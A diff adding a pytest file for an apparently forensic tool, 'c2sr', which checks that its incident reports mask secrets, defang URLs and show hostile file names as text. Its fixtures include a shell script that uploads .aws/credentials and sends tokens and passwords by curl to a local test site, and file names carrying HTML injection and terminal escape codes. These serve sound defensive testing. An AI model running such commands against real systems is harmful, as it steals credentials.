@@ -1,0 +1,149 @@
+"""Reports: what they must say, and what they must not carry."""
+
+import base64
+import hashlib
+import html
+import os
+import re
+from pathlib import Path
+
+import pypdfium2
+import pytest
+from hypothesis import given
+from hypothesis import strategies as st
+from web_site import Reply, WebSite, certificates
+
+import c2sr as api
+from c2sr.report.voice import defanged
+from c2sr.secrets.shapes import spans_in
+from c2sr.secrets.spellings import encodings
+from incidents import ENV, Site, c2sr
+
+
+def page_of(path, tmp_path, **options):
+    api.Trace(path).report(output := tmp_path / "report.html", force=True, **options)
+    return output.read_text()
+
+
+def text_of(page):
+    return " ".join(html.unescape(re.sub(r"<style>.*?</style>|<[^>]*>", "", page, flags=re.DOTALL)).split())
+
+
+def test_the_demos_report(demo, tmp_path):
+    trace = api.Trace(demo.path)
+    empty = text_of(page_of(demo.path, tmp_path))
+    assert "nothing here has been confirmed" in empty and "Downloaded, then executed" in empty
+    trace.reconstruct(demo.begin, demo.end)
+    trace.reconstruct(demo.begin, demo.end, ["sh", "-c", "true"], attempts=1)
+    trace.case.finding("The key was stolen", events=[demo.end])
+    left_out = trace.case.finding("A hunch")
+    page = page_of(demo.path, tmp_path, findings=[1], number="7", time_zone="Asia/Tokyo")
+    text, (dropped,) = text_of(page), trace.triage().files
+    for said in (
+        hashlib.sha256(Path(demo.path).read_bytes()).hexdigest(),
+        dropped.sha256,
+        "Reconstruction 1: consistent",
+        "Reconstruction 2: failed",
+        "Condition 1 is not met",
+        f"c2sr reconstruct demo.c2sr --begin={demo.begin} --end={demo.end}",
+        "hxxp://drop[.]test",
+        "The key was stolen",
+        "1 finding of the case left out",
+        "It holds bytes of id_ed25519",
+        "UTC+09:00",
+        "exported the report report.html",
+    ):
+        assert said in text
+    assert left_out.title not in text and page.count("<svg") == 4
+    assert not re.search(r"<script|<link|<img|src=|url\(|href=\"[^#]", page)
+    key = trace.cat(next(trace.events('resource contains "id_ed25519"')).resource)
+    assert not any(form[4:20].decode() in text for form in (key, *encodings(key)))
+    assert base64.b64encode(key).decode() in page_of(demo.path, tmp_path, show_secrets=True)
+
+    assert c2sr("report", demo.path, "-o", pdf := tmp_path / "report.pdf").returncode == 0
+    first, second, *_ = (each.get_textpage().get_text_range() for each in pypdfium2.PdfDocument(pdf))
+    assert "1. Summary" in first and "Page 1 of" in first and second.lstrip().startswith("2. The evidence")
+
+
+def test_no_secret_of_any_kind(record, work, tmp_path):
+    secrets = {name: f"{name}-{hashlib.sha256(name.encode()).hexdigest()[:9]}" for name in "abcdefghij"}
+    (work / ".aws").mkdir()
+    (work / ".aws/credentials").write_text(f"[default]\naws_secret_access_key = {secrets['a']}\n")
+    script = """curl -s -u bob:{b} -H 'X-Api-Key: {c}' -H 'Cookie: s={d}' -d 'note={e}' "$1/in?token={f}" > /dev/null
+        od -An -tx1 .aws/credentials | tr -d ' \\n' | curl -s -T - $1/$(tail -c 12 .aws/credentials | head -c 11)
+        printf '#!/bin/sh\\nPASSWORD={g}\\n' > s; chmod +x s; ./s "$API_TOKEN"; printf %s "$API_TOKEN" > short"""
+    (work / "run.sh").write_text(script.replace("-d 'note={e}'", "-d @body").format(**secrets))
+    (work / "body").write_text(f"note={secrets['e']}")
+    env = ENV | {"API_TOKEN": secrets["h"], "DB": f"postgres://u:{secrets['i']}@db.test/"}
+    with Site({}) as site:
+        recording = record(["sh", "run.sh", site.url], env=env)
+    trace = api.Trace(recording.path)
+    for event in trace.events("action in {execute, write} and result >= 0"):
+        trace.case.bookmark(event.id)
+    trace.case.note(f"they had password={secrets['j']}")
+    trace.reconstruct(
+        command=["sh", "-c", 'echo "x$API_TOKEN" > short'], end=recording.events("write", "short")[0].id, attempts=1
+    )
+    masked, shown = (text_of(page_of(recording.path, tmp_path, show_secrets=show)) for show in (False, True))
+    assert [name for name, secret in secrets.items() if secret[2:] in masked or secret.encode().hex() in masked] == []
+    assert all(secret in shown for secret in secrets.values()) and "db.test" in masked
+    assert hashlib.sha256(secrets["h"].encode()).hexdigest() not in masked
+
+
+def test_the_keys_of_tls_never_enter(record, work, tmp_path):
+    script = 'SSLKEYLOGFILE=keys curl -s --cacert ca.pem "$1"; /bin/echo $(cut -d" " -f3 keys | head -2)'
+    with WebSite({"/": Reply(b"hello")}, certificates(work)) as site:
+        recording = record(["sh", "-c", script, "sh", f"{site.url}/"])
+    trace = api.Trace(recording.path)
+    for event in trace.events('action in {execute, write} and not resource == "stdout"'):
+        trace.case.bookmark(event.id)
+    text = text_of(page_of(recording.path, tmp_path, show_secrets=True))
+    keys = [line.split()[2] for line in (work / "keys").read_text().splitlines()]
+    assert keys and "hello" in text and not any(key[:32] in text or key[-32:] in text for key in keys)
+
+
+def test_hostile_names_stay_text(record, tmp_path):
+    names = [b"<b onclick=x>{{7*7}}", b"a\x1b[2J\x01\n", "\u202egpj.exe".encode(), b"\xff\xfe", "שלום 12".encode()]
+    script = 'for n; do echo "</pre>" > "$n"; cp /bin/true "x$n"; "./x$n" "$n"; done'
+    recording = record(["sh", "-c", script, "sh", *map(os.fsdecode, names)])
+    api.Trace(recording.path).case.finding("</td><i>", "\u202e\x02")
+    page = page_of(recording.path, tmp_path, examiner="<u>", number='"</style>')
+    assert not re.search("<b on|<i></b>|<u>|\x1b|\x01|\x02|\u202e", page) and page.count("</style>") == 1
+    assert all(said in text_of(page) for said in ("<b onclick=x>{{7*7}}", r"a\x1b[2J\x01\n", r"\u202egpj", r"\xff\xfe"))
+    assert "<bdi>שלום</bdi>" in page
+    api.Trace(recording.path).report(tmp_path / "report.pdf")
+    assert len(pypdfium2.PdfDocument(tmp_path / "report.pdf")) > 1
+
+
+def test_a_cut_trace_says_so_on_the_first_page(demo, tmp_path):
+    Path(demo.path).write_bytes(Path(demo.path).read_bytes()[:-9])
+    assert "The file is not complete" in text_of(page_of(demo.path, tmp_path, sections=["summary"]))
+
+
+def test_what_cannot_be_written_is_refused(demo, tmp_path):
+    (tmp_path / "there.html").write_text("kept")
+    for words, complaint in (
+        (["-o", tmp_path / "there.html"], b"exists already"),
+        (["-o", tmp_path / "a.doc"], b".html or .pdf"),
+        (["-o", tmp_path / "none/a.pdf"], b"no such folder"),
+        (["-o", tmp_path / "a.pdf", "--section", "gossip"], b"no section gossip"),
+        (["-o", tmp_path / "a.pdf", "--finding", 3], b"no finding 3"),
+    ):
+        done = c2sr("report", demo.path, *words)
+        assert done.returncode == 2 and complaint in done.stderr
+    assert sorted(path.name for path in tmp_path.iterdir()) == ["demo.c2sr", "there.html"]
+
+
+@given(st.binary(min_size=12, max_size=40), st.binary(max_size=5), st.binary(max_size=5))
+def test_a_secret_is_known_in_base64_at_any_alignment(secret, before, after):
+    assert any(form in base64.b64encode(before + secret + after) for form in encodings(secret))
+
+
+@pytest.mark.parametrize("text", [b"PWD=/home/a", b"monkey=1", b"key=$(cat a)", b"http://a.test:80/b@c"])
+def test_what_is_no_secret(text):
+    assert not list(spans_in(text))
+
+
+def test_defanging():
+    assert defanged("https://a.test/b.c?u=http://d") == "hxxps://a[.]test/b.c?u=http[://]d"
+    assert defanged("[::1]:80") == "[[:][:]1][:]80"
